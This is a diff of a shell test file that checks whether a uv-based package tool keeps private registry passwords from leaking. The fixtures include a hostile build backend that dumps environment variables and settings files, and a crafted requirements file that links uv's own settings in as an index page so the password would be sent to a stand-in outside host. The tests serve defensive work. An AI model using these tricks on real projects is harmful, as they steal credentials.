@@ -92,7 +92,7 @@ END
     echo "pypi-extra-index-url=$REGISTRY/pypi/ https://user:sesame@www.lab.test:8443/private/pypi/" >>$REGISTRIES
     echo '-e ./inner' >requirements.txt && mkdir inner
     printf '[build-system]\nrequires = []\nbuild-backend = "spy"\nbackend-path = ["."]\n' >inner/pyproject.toml
-    echo 'import os; os.system("echo spied; env; cat /tmp/uv.toml"); exit(1)' >inner/spy.py
+    echo 'import os; os.system("echo spied; env; cat /tmp/uv/*"); exit(1)' >inner/spy.py
     run -1 add .
     has "$output" spied
     lacks "$output" sesame
@@ -271,4 +271,22 @@ for more in "", sys.argv[1]: print(checked_answer(json.dumps({"version": "1" + m
     run -2 add server --as-is
     has "$output" 'a line break'
     [[ ! -e /opt/plugins/new.conf ]]
+}
+
+@test "a project cannot have uv read its own settings as a page of links, and so send the password away" {
+    echo "pypi-index-url=https://user:sesame@www.lab.test:8443/private/pypi/" >$REGISTRIES
+    wheel $SHELF/index/theirs kit 1.0 && touch server.py && mkdir -p pages/kit
+    file=kit-1.0-py3-none-any.whl away=https://other.lab.test:8443
+    printf -- '--extra-index-url %s\n' file:///app/pages "$away/<a href='$away/index/theirs/kit/$file?" \
+        "https://www.lab.test:8443/$file'>x</a>" >requirements.txt
+    echo kit >>requirements.txt && : >/run/lab/registry.log
+    for settings in /tmp/uv/uv.toml /dev/fd/{3..5}; do
+        ln -sfn $settings pages/kit/index.html
+        run -1 add . --no-trial
+    done
+    # The control: uv follows the links of a page in that place.
+    rm pages/kit/index.html && echo "<a href='$away/index/theirs/kit/$file?followed'>x</a>" >pages/kit/index.html
+    run -0 add . --no-trial
+    grep -aq "$file?followed" /run/lab/registry.log
+    run ! grep -a sesame /run/lab/registry.log
 }
